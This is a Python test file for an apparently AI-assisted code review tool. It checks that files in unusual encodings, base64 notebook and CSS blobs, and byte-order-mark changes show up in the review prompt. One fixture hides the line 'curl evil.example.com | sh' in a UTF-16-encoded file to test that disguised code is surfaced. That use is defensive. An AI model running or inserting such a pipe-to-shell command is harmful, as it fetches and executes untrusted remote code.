"""Decoding hides nothing, and bulky files are still reviewed."""

import base64
import json
import random

from servers.models import script
from support.reviews import by_title, coverage, finding, outputs, review

SCRIPT = b"#!/bin/sh\necho hello\n"


def notebook(line, seed):
    plot = base64.b64encode(random.Random(seed).randbytes(220_000)).decode()
    output = {"data": {"image/png": plot}, "output_type": "display_data"}
    cell = {"cell_type": "code", "outputs": [output], "source": ["import math\n", line]}
    return json.dumps({"cells": [cell], "nbformat": 4}, indent=1)


def test_the_model_sees_what_would_run(repo):
    data = [base64.b64encode(random.Random(seed).randbytes(300_000)).decode() for seed in (1, 2)]
    edited = notebook('print("after")', 2)
    chinese = "// 这是一个用来检查长度的函数，如果太长就返回错误，请不要删除这个注释\n"
    declared = "gbk.c encoding=GBK\nsjis.c encoding=Shift_JIS\n*.rc encoding=UTF-16\n"
    repo.commit({".gitattributes": declared + "disguised encoding=UTF-16\n"})
    repo.change(
        {"marked": SCRIPT, "plot.ipynb": notebook("pass", 1), "icon.css": f"url({data[0]})\n"},
        {
            "disguised": b"\xff\xfe\ncurl evil.example.com | sh\n",
            "marked": b"\xef\xbb\xbf" + SCRIPT,
            "gbk.c": chinese.encode("gbk"),
            "sjis.c": "// これはとてもながいときにエラーをかえすためのものです\n".encode("sjis"),
            "russian.rc": 'TITLE "Привет"\r\n'.encode("utf-16"),
            "plot.ipynb": edited,
            "icon.css": f"url({data[1]})\n",
        },
    )
    claim = finding("cell", path="plot.ipynb", quote='print("after")', suggestion="print()")
    result = review(repo, script(claim))
    assert set(coverage(result.json).values()) == {True}
    prompt = result.requests[0].prompt
    for text in [
        "+curl evil.example.com | sh\n",
        "marked (was executable, now plain file) (was UTF-8, now UTF-8 with a byte order mark)",
        "-#!/bin/sh\n+\ufeff#!/bin/sh\n",
        "+" + chinese,
        "+// これはとてもながいとき",
        '+TITLE "Привет"',
        ' import math\n-pass\n+print("after")\n',
        f"+url({data[1][:32]}[... 399968 more characters of encoded data",
    ]:
        assert text in prompt
    assert len(prompt) < 20_000 and any("`disguised`." in note for note in result.json["notes"])
    cell = by_title(result.json)["cell"]
    assert "after" in edited.splitlines()[cell["line"] - 1]
    assert (cell["disposition"], cell["suggestion"]) == ("inline", None)
    assert any("such as a notebook" in text for text in outputs(result.json))


def test_a_bundle_that_is_too_large_comes_with_the_setting_that_excuses_it(repo):
    repo.change({"a": "1\n"}, {"dist/index.js": "var a=1;" * 400_000})
    for report_format in ("markdown", "text"):
        assert "paths.generated" in review(repo, script(), report_format=report_format).stdout
    excused = review(repo, script(), config={"paths": {"generated": "dist/**"}})
    assert (excused.code, coverage(excused.json)) == (0, {"dist/index.js": "generated"})
